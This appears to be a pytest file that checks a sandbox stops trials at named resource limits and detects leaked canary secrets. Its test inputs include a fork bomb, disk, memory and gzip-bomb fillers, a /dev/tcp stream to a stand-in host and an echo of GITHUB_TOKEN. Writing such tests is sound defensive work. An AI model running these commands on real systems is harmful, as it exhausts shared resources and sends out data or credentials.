import pytest

from builders import descendants, events, output

MIB = 2**20
HOG = """'import time; a = b"x" * 40_000_000; time.sleep(60)'"""


def stops(trial, script, uid, **limits):
    names = [hit.name for hit in events(trial(script, uid, **limits), "limit")]
    assert not any("absolute-timestamps" in line for line in descendants().values())
    return names


@pytest.mark.parametrize("uid", [1000, 0], ids=["agent", "root"])
@pytest.mark.parametrize(
    ("script", "limits", "name"),
    [
        ("f() { f | f & sleep 9; }; f", {"processes": 64}, "processes"),
        ("cat /dev/urandom > big", {"written_bytes": MIB}, "written_bytes"),
        (
            "for n in $(seq 99); do head -c 1M /dev/zero > /dev/shm/$n; done; sleep 60",
            {"written_bytes": 8 * MIB},
            "written_bytes",
        ),
        ("truncate -s 17T sparse", {}, "written_bytes"),
        ("yes", {"output_bytes": MIB}, "output_bytes"),
        (f"for n in 1 2 3; do python3 -c {HOG} & done; wait", {"memory_bytes": 100 * MIB}, "memory_bytes"),
    ],
    ids=["storm", "disk", "shm", "sparse", "output", "memory"],
)
def test_a_trial_is_stopped_at_a_limit_that_is_named(trial, script, limits, name, uid):
    assert stops(trial, script, uid, **limits) == [name]


@pytest.mark.parametrize(
    ("name", "most", "script"),
    [
        ("network_bytes", MIB, "yes > /dev/tcp/sink.example/9"),
        ("events", 2000, "while :; do test -e /x; done"),
        ("trace_bytes", MIB // 16, "while :; do /bin/true {1..999}; done"),
    ],
    ids=["network", "events", "trace"],
)
def test_a_trial_is_stopped_when_a_sensor_has_seen_too_much(trial, name, most, script):
    assert stops(trial, script, 1000, **{name: most}) == [name]


def test_long_output_is_trimmed_after_it_is_scanned(trial):
    trace = trial("seq 99999; echo $GITHUB_TOKEN", stored_bytes=100)
    assert len(output(trace)) == 100
    assert [sighting.canary for sighting in events(trace, "sighting")] == ["GITHUB_TOKEN"]
    assert not trace.gaps
    assert not events(trace, "limit")


def test_bytes_too_many_to_scan_are_a_gap(trial):
    trace = trial("head -c 300M /dev/zero | gzip -1 > bomb.gz")
    assert [(gap.retryable, "scan" in gap.cause) for gap in trace.gaps] == [(False, True)]


def test_a_process_left_running_is_killed_and_noted(trial):
    trace = trial("sleep 987 &", linger_seconds=0.2)
    assert len(events(trace, "leftover")) == 1
    assert not trace.gaps
    assert not events(trace, "limit")
